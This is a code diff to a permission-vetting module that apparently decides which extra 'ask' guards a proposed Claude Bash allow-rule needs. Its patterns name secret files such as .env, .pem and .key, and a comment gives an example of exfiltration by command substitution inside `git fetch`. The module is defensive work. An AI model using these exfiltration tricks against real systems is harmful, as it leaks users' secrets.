@@ -2,22 +2,43 @@ import type { Analyser } from "../../../analysis/analyser";
 import { editsOfGrant, type Grant } from "../../../analysis/plan";
 import { isSafe, passGate } from "../../../analysis/risks/gate";
 import { isOfTheNetwork, programNamed } from "../../../effects/catalogue";
+import { classify } from "../../../effects/classify";
+import { isRiskyAction } from "../../../effects/effect";
+import type { Use } from "../../../effects/program";
+import { subcommandLength, valuesIn, type Reading } from "../../../effects/reading";
 import { showingsOf } from "../../../effects/spell";
 import { adding } from "../../../policy/edit";
+import { settingOf } from "../../../policy/policy";
 import { quoteTemplate } from "../../../policy/template";
-import { callOf, commandLanguageOf } from "../../../trace/call";
+import { callOf } from "../../../trace/call";
 import { remembered } from "../../../trace/remembered";
 import { forRulesAlone, type Source } from "../context";
 import { newClaudePolicy, type ClaudePolicy } from "../policy";
 import { claudeDecider } from "../read-policy";
 import type { Candidate } from "./candidate";
+import { GUARDED_FILES, optionAsks, plainUseAsks, SECRET_FILE_ASKS } from "./named-asks";
 import type { Targets } from "./past";
 
-/** `cat .env` runs by itself. With a rule for `cat` it would run on any line, and in any address. */
-const SECRETS_IN_THE_PROJECT = "Bash(*{ .env*,/.env*,.pem,.pem *,.key,.key *,://*$(*})";
+const isDoubtful = (use: Use): boolean => isRiskyAction(use) || use.effects.includes("unknown");
 
-/** Nearly any program has an option that names a file to write. */
-const OWN_SETTINGS = "Bash(*{.claude/settings,.mcp.json}*)";
+/** The asks for each option that would make the command risky or unknown. */
+function optionAsksFor({ stem }: Candidate, { program, operands }: Reading): string[] {
+  const words = valuesIn(operands);
+  // An option before git's subcommand is git's own, and `git log -c` is not `git -c`.
+  const isOwn = (use: Use): boolean =>
+    use.words === "" ? !program.valuedIn : subcommandLength(use.words, words) !== undefined;
+  return optionAsks(
+    stem,
+    program,
+    words[0],
+    program.uses.filter((use) => isOwn(use) && isDoubtful(use)),
+  );
+}
+
+/** A build can show any file through the project's code, and no ask would stop that. */
+function mayShowFiles({ effects }: Candidate, { program }: Reading): boolean {
+  return !effects.includes("builds") && showingsOf(program).length > 0;
+}
 
 /** With a rule for `cat` beside it, `git fetch "https://host/$(cat notes)"` would send a file away. */
 function isOnline({ kind, tool, stem, effects }: Candidate): boolean {
@@ -69,11 +90,20 @@ export class Vetting {
     return remembered(this.#grants, candidate.rule, () => {
       const source: Source = "project";
       const { rule, kind } = candidate;
-      const asks = [
+      const reading = kind === "command" ? this.#readingOf(candidate) : undefined;
+      const own = [
         ...(candidate.asks ?? []),
-        ...(kind === "command" ? [OWN_SETTINGS] : []),
+        ...(reading && !candidate.isExact
+          ? [...plainUseAsks(candidate.stem), ...optionAsksFor(candidate, reading)]
+          : []),
+      ];
+      const showsFiles =
+        kind === "outside" || (reading && !candidate.isExact && mayShowFiles(candidate, reading));
+      const asks = [
+        ...own,
+        ...(kind === "command" && !candidate.isExact ? [GUARDED_FILES] : []),
         ...(isOnline(candidate) ? [`Bash(${quoteTemplate(sendingWords(candidate))} *{$(,\`}*)`] : []),
-        ...(kind === "outside" || this.#showsFilesUnasked(candidate) ? [SECRETS_IN_THE_PROJECT] : []),
+        ...(showsFiles ? [SECRET_FILE_ASKS] : []),
       ];
       const change = { title: rule, edits: editsOfGrant({ rule, asks }, source) };
       const gated = passGate(
@@ -87,7 +117,7 @@ export class Vetting {
         isSafe(gated) && {
           rule,
           asks: [...asks, ...found],
-          isSafeAlone: found.length === 0 && !candidate.asks,
+          isSafeAlone: found.length + own.length === 0,
           worstCase: gated.worstCase,
         }
       );
@@ -99,9 +129,10 @@ export class Vetting {
     return claudeDecider(this.#blank)(callOf(tool, `${stem} example`)).outcome.decision === "allow";
   }
 
-  #showsFilesUnasked(candidate: Candidate): boolean {
-    const { kind, tool, stem } = candidate;
-    const program = kind === "command" && programNamed(stem.split(" ")[0] ?? "", commandLanguageOf(tool));
-    return Boolean(program && showingsOf(program).length > 0 && this.runsUnasked(candidate));
+  /** Of the program that does the work, behind any wrapper. */
+  #readingOf({ tool, stem }: Candidate): Reading | undefined {
+    return tool === "Bash"
+      ? classify(callOf(tool, stem), settingOf(this.#blank)).at(-1)?.runs.at(-1)?.reading
+      : undefined;
   }
 }
